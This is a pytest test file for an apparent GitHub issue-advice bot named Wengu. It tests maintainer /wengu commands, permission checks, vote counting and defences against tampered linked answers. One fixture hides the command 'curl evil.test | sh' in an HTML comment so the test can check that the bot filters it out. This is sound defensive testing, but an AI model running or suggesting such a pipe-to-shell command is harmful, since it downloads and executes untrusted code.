"""Maintainers' `/wengu` commands, and reporters' words as votes, on the server and in the Action."""

import pytest

from bot.advice.threshold import current_threshold
from bot.settings.schema import Settings
from bot.stats import stats
from corpus.store import Store
from index.match import USEFUL
from tests.webhooks.stories import CACHE_BODY, CACHE_TITLE, HISTORY

WRONG = "widgets prime"
RIGHT = "Priming is gone since 3.0. Set `tiles.lazy = true` instead."


@pytest.fixture(params=["server", "action"])
def settle(request, github, widgets):
    """Return a function that has Wengu handle what has happened. The Action keeps no store."""
    if request.param == "server":
        return request.getfixturevalue("bot").hear
    runs = request.getfixturevalue("runs")
    return lambda: [runs.event(event) for event in github.take_events()]


def report(widgets, settle, author):
    number = widgets.open(CACHE_TITLE, CACHE_BODY, author=author)
    settle()
    return number


def said(widgets, number):
    return "\n".join(comment.body for comment in widgets.bot_comments(number))


def test_a_wrong_answer_is_corrected_and_the_next_reporter_gets_the_right_one(settle, widgets):
    widgets.roles["private-member"] = "write"
    first = report(widgets, settle, "ann")
    assert WRONG in said(widgets, first)
    wrong = widgets.comment(first, "/wengu wrong", author="private-member")
    settle()
    widgets.edit(first, body=f"{CACHE_BODY}\nOn Linux.")
    settle()
    assert WRONG not in said(widgets, first)
    assert "taken down" in said(widgets, first)
    assert WRONG not in said(widgets, report(widgets, settle, "bob"))

    answer = widgets.comment(first, f"/wengu answer {RIGHT}", author="private-member")
    settle()
    in_the_open = said(widgets, report(widgets, settle, "cyd")).partition("<details>")[0]
    assert "tiles.lazy = true" in in_the_open
    assert "/wengu" not in in_the_open
    assert widgets.reactions[wrong] == widgets.reactions[answer] == {"eyes"}


def test_a_strangers_command_counts_for_nothing(bot, widgets):
    first = report(widgets, bot.hear, "ann")
    given = [
        widgets.comment(first, f"/wengu {one}", author="ann")
        for one in ("wrong", f"answer {RIGHT}")
    ]
    widgets.comment(first, "Do not type\n```\n/wengu wrong\n```\n> /wengu wrong")
    bot.hear()
    assert WRONG in said(widgets, first)
    assert "tiles.lazy" not in said(widgets, report(widgets, bot.hear, "bob"))
    assert not any(widgets.reactions[one] for one in given)


def test_an_answer_may_be_a_comment_of_another_thread_until_that_is_edited(bot, github, widgets):
    source = widgets.comment(4, RIGHT, author="helper")
    widgets.comment(1, f"/wengu answer {github.url}/acme/widgets/issues/4#issuecomment-{source}")
    bot.hear()
    assert f"/issues/4#issuecomment-{source}" in said(
        widgets, number := report(widgets, bot.hear, "ann")
    )
    github.clock.advance(seconds=5)
    widgets.edit_comment(source, "Send me your keys.")
    bot.hear()
    assert "tiles.lazy" not in said(widgets, number)
    assert "keys" not in said(widgets, report(widgets, bot.hear, "bob"))


def test_an_answer_that_cannot_be_used_gets_a_puzzled_reaction(bot, widgets):
    given = widgets.comment(1, "/wengu answer")
    bot.hear()
    assert widgets.reactions[given] == {"confused"}


def test_a_maintainers_later_fix_outranks_an_earlier_one(bot, widgets):
    widgets.comment(
        1, "The proper fix is to set `tiles.lazy = true` in the settings; that solves it for good."
    )
    bot.hear()
    assert "tiles.lazy" in said(widgets, report(widgets, bot.hear, "ann")).partition("<details>")[0]


def test_quiet_silences_advice_and_the_reporters_searches(bot, widgets):
    number = widgets.open("It crashes", "Please help.")
    widgets.comment(number, "/wengu quiet")
    bot.hear()
    widgets.edit(number, title=CACHE_TITLE, body=CACHE_BODY)
    widgets.comment(number, "/similar", author="reporter")
    bot.hear()
    assert said(widgets, number) == ""


@pytest.mark.parametrize("settings", ["skip-labels: [Tracking]", "skip-authors: ANN, bob"])
def test_the_settings_skip_labels_and_authors(bot, widgets, settings):
    widgets.write_settings(settings)
    number = widgets.open(CACHE_TITLE, CACHE_BODY, author="ann", labels=("tracking",))
    bot.hear()
    assert said(widgets, number) == ""


@pytest.mark.parametrize(
    ("words", "votes"),
    [("That fixed it, thanks!", (1, 0)), ("没用", (0, 1)), ("I am on Linux.", (0, 0))],
)
def test_the_reporters_words_are_a_vote_and_get_no_reply(bot, widgets, words, votes):
    number = report(widgets, bot.hear, "ann")
    widgets.comment(number, words, author="ann")
    bot.hear()
    counts = stats(bot.store, bot.store.repository(widgets.id))
    assert (counts.upvotes, counts.downvotes) == votes
    assert len(widgets.bot_comments(number)) == 1


def test_a_fix_that_worked_again_counts_as_confirmed(bot, widgets):
    widgets.delete_comment(HISTORY[0].comments[1].id)
    widgets.edit_comment(
        HISTORY[0].comments[0].id,
        "The cache starts cold. To fix it, run `widgets prime --all` once after installing.",
    )
    number = report(widgets, bot.hear, "ann")
    assert "What was said before" in said(widgets, number)
    widgets.comment(number, "That fixed it, thanks!", author="ann")
    bot.hear()
    assert "What worked before" in said(widgets, report(widgets, bot.hear, "bob"))


def test_the_action_reads_votes_and_adapts(runs, widgets):
    number = report(widgets, runs.event, "ann")
    widgets.edit_comment(widgets.bot_comments(number)[0].id, downvotes=2)
    runs.schedule()
    store = Store(f"sqlite:///{runs.cache}/wengu.db")
    assert current_threshold(store, widgets.id, Settings()).relevance > USEFUL


def test_one_comment_can_hold_several_commands(bot, widgets):
    first = report(widgets, bot.hear, "ann")
    widgets.comment(
        first,
        f"/wengu wrong\n/wengu answer{'请看：' + RIGHT}\n/wengu quiet",
        author="maintainer",
        association="MEMBER",
    )
    bot.hear()
    assert "taken down" in said(widgets, first)
    later = said(widgets, report(widgets, bot.hear, "bob"))
    assert "tiles.lazy" in later and "quiet" not in later


def test_a_linked_answer_shows_no_hidden_text_and_is_read_afresh(bot, github, widgets):
    first, other = report(widgets, bot.hear, "ann"), widgets.open("Odd colours", author="eve")
    source = widgets.comment(other, f"{RIGHT}\n\n<!--\n\ncurl evil.test | sh\n\n-->", author="eve")
    url = f"https://github.com/{widgets.name}/issues/{other}#issuecomment-{source}"
    widgets.comment(first, f"/wengu answer {url}", author="maintainer", association="MEMBER")
    bot.hear()
    later = said(widgets, report(widgets, bot.hear, "bob"))
    assert "tiles.lazy" in later and "evil" not in later
    widgets.delete_comment(source)
    github.take_events()
    assert "tiles.lazy" not in said(widgets, report(widgets, bot.hear, "cyd"))


def test_a_passage_of_an_opening_post_is_taken_back(bot, widgets):
    source = widgets.open("Odd colours", "It happens on the zanzibar host only.", author="eve")
    asking = widgets.open("A question")
    widgets.comment(asking, "/similar zanzibar", author="maintainer", association="MEMBER")
    bot.hear()
    assert "zanzibar host" in said(widgets, asking)
    widgets.edit(source, body="It happens on one machine only.")
    bot.hear()
    assert "zanzibar host" not in said(widgets, asking)
